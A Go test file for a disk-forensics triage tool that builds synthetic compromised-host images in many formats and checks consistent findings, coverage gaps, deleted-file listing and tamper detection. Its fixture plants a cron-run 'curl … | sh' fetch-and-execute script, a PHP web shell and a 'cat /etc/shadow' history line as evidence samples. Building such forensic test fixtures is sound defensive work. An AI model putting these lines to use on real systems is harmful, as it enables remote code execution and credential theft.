package triage

import (
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/evidence/disk/disktest"
	"github.com/postmortem/postmortem/internal/triage/finding"
)

const varUUID = "5b0e6a52-7c1d-4e0a-9a43-0d6f3c2b8e11"

// splitHost makes a host in the folder "web1", and ext4 volumes of its root and its /var. The break-in is on
// /var, and the job that it left is on the root.
func splitHost(t *testing.T, varSource string) (folder string) {
	folder = filepath.Dir(loose(t, map[string]string{
		"etc/hostname":            "web1\n",
		"etc/passwd":              "root:x:0:0::/root:/bin/bash\nbo:x:1001:1001::/home/bo:/bin/bash\n",
		"etc/fstab":               "/dev/sda1 / ext4 defaults 0 1\n" + varSource + " /var auto defaults 0 2\n/dev/sda3 none swap sw 0 0\n",
		"etc/cron.d/sync":         "* * * * * root /var/tmp/.sync\n",
		"var/tmp/.sync":           "#!/bin/sh\ncurl http://203.0.113.9/x | sh\n",
		"var/log/auth.log":        guessed,
		"home/bo/.bash_history":   "cat /etc/shadow\n",
		"var/www/html/upload.php": "<?php system($_GET['stand-in']);",
	}).Evidence[0])
	disktest.Run(t, folder, `mv evidence web1; chmod 755 web1/var/tmp/.sync
		cp -a web1 root; rm -r root/var/*; mkfs.ext4 -q -d root root.img 4M; mkfs.ext4 -q -U `+varUUID+` -L var -d web1/var var.img 4M`, "mkfs.ext4")
	return folder
}

const partition = `truncate -s 16M disk.raw; printf 'label: %s\n2048,8192,L\n10240,8192,L\n18432,2048,S\n' | sfdisk -q disk.raw
	dd if=root.img of=disk.raw seek=2048 conv=notrunc status=none; dd if=var.img of=disk.raw seek=10240 conv=notrunc status=none; `

// xfsVar replaces the volume of /var. A prototype file is how mkfs.xfs is given content.
const xfsVar = `cat > proto <<END
x
0 0
d--755 0 0
log d--755 0 0
auth.log ---600 0 0 web1/var/log/auth.log
$
tmp d--755 0 0
.sync ---755 0 0 web1/var/tmp/.sync
$
www d--755 0 0
html d--755 0 0
upload.php ---600 0 0 web1/var/www/html/upload.php
$
$
$
END
rm var.img; truncate -s 300M var.img; mkfs.xfs -q -m uuid=` + varUUID + ` -p proto var.img; mkdir out; mv root.img var.img out`

func examineImage(t *testing.T, folder, name string) *finding.Result {
	c := Case{Evidence: []string{filepath.Join(folder, name)}, Workspace: t.TempDir()}
	c.Times.Year = 2024
	return analyze(t, c).Result
}

func gist(result *finding.Result) (lines []string) {
	for _, f := range result.Findings {
		if f.Severity.AtLeast(finding.Medium) {
			lines = append(lines, fmt.Sprint(f.Host, " ", f.Severity, " ", f.Title, " ", f.Citations[0].Path, " ", f.Citations[0].SHA256))
		}
	}
	slices.Sort(lines)
	return lines
}

func TestAHostGivesTheSameFindingsInEveryKindOfImage(t *testing.T) {
	want := gist(examineImage(t, splitHost(t, "LABEL=var"), "web1"))
	require.GreaterOrEqual(t, len(want), 4, want)
	mbr, gpt := fmt.Sprintf(partition, "dos"), fmt.Sprintf(partition, "gpt")
	convert := func(options string) string { return gpt + "mkdir out; qemu-img convert " + options }
	for name, way := range map[string]struct{ varSource, script, evidence string }{
		"tar":              {"LABEL=var", "tar czf web1.tgz web1", "web1.tgz"},
		"MBR":              {"/dev/sda2", mbr, "disk.raw"},
		"GPT":              {"UUID=" + varUUID, gpt, "disk.raw"},
		"split raw":        {"LABEL=var", gpt + "split -b 3M -d -a 3 --numeric-suffixes=1 disk.raw disk.", "disk.001"},
		"E01":              {"/dev/disk/by-label/var", mbr + "ewfacquire -uq -c none -S 5MiB -t disk ./disk.raw", "disk.E01"},
		"qcow2":            {"LABEL=var", convert("-c -O qcow2 disk.raw out/a.qcow2"), "out"},
		"VMDK":             {"LABEL=var", convert("-O vmdk -o subformat=monolithicFlat disk.raw out/a.vmdk"), "out"},
		"OVA":              {"LABEL=var", convert("-O vmdk -o subformat=streamOptimized disk.raw out/a.vmdk; tar -C out -cf a.ova a.vmdk"), "a.ova"},
		"VHD":              {"LABEL=var", convert("-O vpc disk.raw out/a.vhd"), "out/a.vhd"},
		"VHDX":             {"LABEL=var", convert("-O vhdx disk.raw out/a.vhdx"), "out/a.vhdx"},
		"stored in a zip":  {"LABEL=var", gpt + "zip -q0 a.zip disk.raw", "a.zip"},
		"XFS on disk two":  {"UUID=" + varUUID, xfsVar, "out"},
		"an image of each": {"/dev/sdb", "mkdir out; mv root.img var.img out", "out"},
		"LVM":              {"/dev/mapper/vg-var", "", "pv.img"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			folder := splitHost(t, way.varSource)
			disktest.Run(t, folder, way.script, "sfdisk", "qemu-img", "ewfacquire", "mkfs.xfs", "zip")
			if name == "LVM" {
				writeLVM(t, folder)
			}
			result := examineImage(t, folder, way.evidence)
			assert.Equal(t, want, gist(result))
			assert.Empty(t, gapsOf(result))
			assert.Len(t, result.Hosts, 1)
		})
	}
}

func writeLVM(t *testing.T, folder string) {
	var volumes []disktest.LogicalVolume
	for _, name := range []string{"root", "var"} {
		content, err := os.ReadFile(filepath.Join(folder, name+".img"))
		require.NoError(t, err)
		volumes = append(volumes, disktest.LogicalVolume{Name: name, Content: content})
	}
	require.NoError(t, os.WriteFile(filepath.Join(folder, "pv.img"), disktest.LVM("vg", volumes...), 0o600))
}

func TestAVolumeThatIsNotReadIsNamed(t *testing.T) {
	const quietRoot = "rm root/etc/cron.d/sync root/home/bo/.bash_history; mkfs.ext4 -qF -d root root.img 4M; "
	const luks = `printf 'LUKS\272\276\0\1' | dd of=var.img conv=notrunc status=none; dd if=/dev/zero of=var.img bs=1k seek=1 count=1 conv=notrunc status=none; `
	for name, c := range map[string]struct{ script, evidence, path, cause string }{
		"left out":  {"", "root.img", "/var", "/etc/fstab mounts LABEL=var"},
		"encrypted": {luks + fmt.Sprintf(partition, "gpt"), "disk.raw", "disk.raw/sector-10240", "cryptsetup"},
		"alone":     {luks, "var.img", "var.img", "cryptsetup"},
		"cut off":   {fmt.Sprintf(partition, "dos") + "truncate -s 5M disk.raw", "disk.raw", "disk.raw/sector-10240", "end"},
		"packed":    {"mkdir out; mv root.img out; gzip < var.img > out/var.img.gz", "out", "out/var.img.gz", "unpack it"},
	} {
		folder := splitHost(t, "LABEL=var")
		disktest.Run(t, folder, quietRoot+c.script, "sfdisk")
		result := examineImage(t, folder, c.evidence)
		assert.Equal(t, finding.Insufficient, result.Verdict, name)
		i := slices.IndexFunc(result.Coverage, func(row finding.Coverage) bool { return row.Path == c.path && len(row.Gaps) > 0 })
		require.NotEqual(t, -1, i, "%s: %v", name, result.Coverage)
		assert.Contains(t, result.Coverage[i].Detail, c.cause, name)
	}
}

func TestAnImageThatNamesItselfSwallowsNothing(t *testing.T) {
	descriptor := "# Disk DescriptorFile\nversion=1\ncreateType=\"monolithicFlat\"\nRW 1 FLAT \"auth.log\" 0\nRW 1 FLAT \"x.vmdk\" 0\n"
	result := analyze(t, loose(t, map[string]string{"auth.log": guessed, "x.vmdk": descriptor + strings.Repeat("\n", 512)}))
	assert.Equal(t, finding.Compromised, result.Verdict)
	assert.Len(t, gapsOf(result.Result), 1)
}

func TestAnImageSaysWhatWasDeletedAndThatItsJournalWasNotReplayed(t *testing.T) {
	folder := splitHost(t, "LABEL=var")
	disktest.Run(t, folder, `debugfs -w -R 'rm /tmp/.sync' var.img; debugfs -w -R 'feature needs_recovery' var.img; `+fmt.Sprintf(partition, "gpt"), "debugfs", "sfdisk", "fls")
	c := Case{Evidence: []string{filepath.Join(folder, "disk.raw")}, Workspace: t.TempDir()}
	assumptions := strings.Join(analyze(t, c).Assumptions, "\n")
	assert.Contains(t, assumptions, "disk.raw/sector-10240 was not unmounted cleanly")
	assert.NotContains(t, assumptions, "disk.raw/sector-2048 was not unmounted cleanly")
	assert.Contains(t, assumptions, "1 deleted file: /var/tmp/.sync")
	listing, err := os.ReadFile(filepath.Join(c.Workspace, deletedFile))
	require.NoError(t, err)
	assert.Contains(t, string(listing), "|/var/tmp/.sync (deleted)|")

	t.Setenv("PATH", t.TempDir())
	result := analyze(t, c)
	assert.Equal(t, finding.Compromised, result.Verdict)
	assert.Contains(t, strings.Join(result.Assumptions, "\n"), "Deleted files were not listed: fls is unavailable")
}

func TestVerifyFindsAChangeToAnImage(t *testing.T) {
	const change = "printf x | dd of=disk.raw bs=1 seek=15000000 conv=notrunc status=none; "
	const hide = "touch -d 2024-04-01 disk.raw"
	for name, c := range map[string]struct {
		size, script string
		hash         bool
		problem      string
	}{
		"small":           {"16M", change + hide, false, "its SHA-256 was"},
		"large":           {"300M", change, false, "modification time"},
		"large, if asked": {"300M", change + hide, true, "its SHA-256 was"},
	} {
		folder := splitHost(t, "LABEL=var")
		disktest.Run(t, folder, fmt.Sprintf(partition, "dos")+"truncate -s "+c.size+" disk.raw; "+hide, "sfdisk")
		examined := Case{Evidence: []string{filepath.Join(folder, "disk.raw")}, Workspace: t.TempDir(), HashImages: c.hash}
		assert.Equal(t, name == "large", slices.Contains(analyze(t, examined).Assumptions, notHashed), name)
		disktest.Run(t, folder, c.script)
		checked, err := Verify(t.Context(), examined.Workspace, nil)
		require.NoError(t, err)
		require.Len(t, checked.Problems, 1, name)
		assert.Contains(t, checked.Problems[0], c.problem, name)
	}
}
